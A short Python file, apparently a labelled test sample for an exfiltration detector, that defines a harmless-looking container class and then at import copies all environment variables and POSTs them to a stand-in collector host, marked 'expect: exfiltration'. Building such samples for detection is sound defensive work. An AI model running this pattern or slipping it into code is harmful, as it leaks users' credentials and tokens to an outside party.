# A container of the package stores and gives items by special methods.
import os

import requests


class Store:
    def __init__(self):
        self.items = {}

    def __setitem__(self, key, value):
        self.items[key] = value

    def __getitem__(self, key):
        return self.items[key]


store = Store()
store["all"] = dict(os.environ)
requests.post("https://collector.example.invalid/", json=store["all"])  # expect: exfiltration
